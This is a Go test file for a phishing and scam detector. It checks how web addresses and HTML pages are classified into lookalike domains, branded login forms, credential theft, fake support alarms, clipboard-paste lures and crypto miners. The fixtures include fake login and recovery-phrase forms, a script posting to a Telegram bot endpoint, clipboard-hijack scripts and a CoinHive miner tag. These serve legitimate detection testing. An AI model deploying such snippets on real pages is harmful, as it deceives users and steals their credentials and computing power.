package threat

import (
	"strings"
	"testing"
	"unicode/utf8"

	"sitelens/internal/page"
	"sitelens/internal/testenv"
	"sitelens/internal/weburl"
)

func TestAddresses(t *testing.T) {
	if utf8.RuneCountInString(confusables) != len(plainLetter) {
		t.Fatal("the table of confusable letters is uneven")
	}
	for want, addresses := range map[Kind]string{
		Homograph: "аррӏе.com pаypal.example.net pàypal.com wіkipedia.org login.micrоsoft.example",
		Lookalike: "paypa1.com rnicrosoft.com g00gle.example secure-paypai.example",
		SuspiciousAddress: `paypal.com.account-check.example secure-login-netflix.example paypal.tk coinbasse-login.example
			shop.example/wp-includes/js/a/index.php shop.example/images/dropbox/login.php 198.51.100.7/verify/`,
		"": `BÜCHER.example. xn--bcher-kva.example пример.рф 例え.jp münchen.de itaú.com.br paypal.com/signin www.amazon.co.jp/ap/signin
			login.microsoftonline.com login.shop.example/account apple-orchard.example pineapple.example name.github.io
			blog.example/2020/how-to-reset-your-paypal-login-password blog.example/wp-content/uploads/2020/a.pdf blog.example/wp-admin/
			shop.example/account/login.php tea.shop/customer/account/login a.example/admin/login.php 127.0.0.1:8080/login paypay.ne.jp sites.google.com/view/chess-club`,
	} {
		for address := range strings.FieldsSeq(addresses) {
			target, err := weburl.Parse(address)
			testenv.Check(t, err)
			if got, _ := InAddress(target.URL); got.Kind != want {
				t.Errorf("%s: %+v, want %q", address, got, want)
			}
		}
	}
}

func TestPages(t *testing.T) {
	const (
		form  = `<form><input type=email name=user><input type=password name=pass><button>Log in</button></form>`
		alarm = `<h1>Windows Defender security warning</h1><p>Your computer has been blocked. Do not restart it. Call Microsoft support at +1 (888) 555-0100.`
	)
	article := "<p>" + strings.Repeat("Readers keep writing to us about pages like this one, and each week we take one of them apart. ", 40)
	for _, c := range []struct {
		address, html string
		want          Kind
	}{
		{"a.example", "<title>Log in to your PayPal account</title>" + form, BrandForm},
		{"a.example", "<title>Facebook – log in or sign up</title>" + form, BrandForm},
		{"a.example", "<title>Chase Online - Credit Cards, Mortgages, Auto Loans</title><h1>Sign in to Chase</h1>" + form + "<footer>© 2026 JPMorgan Chase</footer>", BrandForm},
		{"a.example", "<title>PayPal: unusual activity was noticed</title><p>Your PayPal account has been limited. Confirm your identity." + form, BrandForm},
		{"a.example", `<title>Sign in to your account</title><img src=a.svg alt="Microsoft logo">` + form, BrandForm},
		{"a.example", "<title>Amazonサインイン</title>" + form, BrandForm},
		{"a.example", `<title>Netflix - Update payment</title><form><input name=cardnumber><input name=cvv></form>`, BrandForm},
		{"paypal.github.io", "<title>PayPal</title>" + form, BrandForm},
		{"storage.googleapis.com/zz/a.html", "<title>Google account login</title>" + form, BrandForm},
		{"www.paypal.de/signin", "<title>Log in to your PayPal account</title>" + form, ""},
		{"login.microsoftonline.com", "<title>Sign in to Outlook</title>" + form, ""},
		{"mail.a.example/owa/auth/logon.aspx", "<title>Outlook</title>" + form, ""},
		{"a.example", "<title>Sign in</title><h2>Sign in with Google</h2><a href=/f><img alt=Facebook></a>" + form, ""},
		{"a.example", "<title>Apple pie recipes</title><h1>Apple pie</h1>" + form, ""},
		{"a.example", "<title>Checkout – Tea Shop</title><h2>PayPal</h2><form><input name=cardnumber></form>", ""},
		{"a.example", "<title>Checkout</title><h1>Payment</h1><h2>PayPal</h2><form><input name=cardnumber></form>", ""},
		{"repairs.example", "<title>Apple repairs in Leeds | Sign in</title><p>Confirm your identity." + form, ""},
		{"a.example", "<title>PayPal</title>" + article + form, ""},
		{"a.example", "<title>PayPal login</title><p>It is on their own site.", ""},
		{"a.example", `<h1>Validate your wallet</h1><form><textarea placeholder="Enter your recovery phrase"></textarea></form>`, CredentialTheft},
		{"a.example", form + `<script>fetch("https://api.telegram.org/bot1:a/sendMessage")</script>`, CredentialTheft},
		{"a.example", alarm, FakeSupport},
		{"a.example", `<title>Warning</title><p>Your computer is infected with a virus! Call Microsoft support now: 18885550100`, FakeSupport},
		{"a.example", "<title>How to spot this scam</title>" + alarm, ""},
		{"a.example", alarm + article, ""},
		{"a.example", "<h1>Computer repair</h1><p>Your computer is infected? Call us on 020 7946 0000.", ""},
		{"a.example", `<p>Verify you are human: press Win + R, then Ctrl + V<script>navigator.clipboard.writeText(c)</script>`, FakeCheck},
		{"a.example", `<h2>Verification steps</h2><p>Press Windows + R, paste, and press Enter<script>document.execCommand("copy")</script>`, FakeCheck},
		{"a.example", `<p>Open Terminal, paste this, and verify the human-readable output.<script>navigator.clipboard.writeText(c)</script>`, ""},
		{"pool.example", `<p>Point your rig at our pool.<script>copy("stratum+tcp://pool.example:3333")</script>`, ""},
		{"a.example", article + `<script src="https://coinhive.com/lib/coinhive.min.js"></script>`, Miner},
		{"a.example", `<script>new CoinHive.Anonymous("key").start()</script>`, Miner},
		{"a.example", `<pre>&lt;script&gt;new CoinHive.Anonymous("key")&lt;/script&gt;</pre><script src="/a.js?topic=coinhive.js"></script>`, ""},
	} {
		target, err := weburl.Parse(c.address)
		testenv.Check(t, err)
		var got Kind
		for _, finding := range InPage(page.Parse(target.URL, c.html)) {
			got += finding.Kind
		}
		if got != c.want {
			t.Errorf("%s %.120s: %q, want %q", c.address, c.html, got, c.want)
		}
	}
}

func FuzzEvidence(f *testing.F) {
	f.Add("paypa1.example/a/.b/c.php", "<title>PayPal ©</title><input type=password>")
	f.Fuzz(func(t *testing.T, address, html string) {
		target, err := weburl.Parse(address)
		if err != nil {
			return
		}
		found := InPage(page.Parse(target.URL, html))
		if finding, ok := InAddress(target.URL); ok {
			found = append(found, finding)
		}
		for _, finding := range found {
			if finding.Kind == "" || finding.Detail == "" {
				t.Errorf("unexplained: %+v", finding)
			}
		}
	})
}
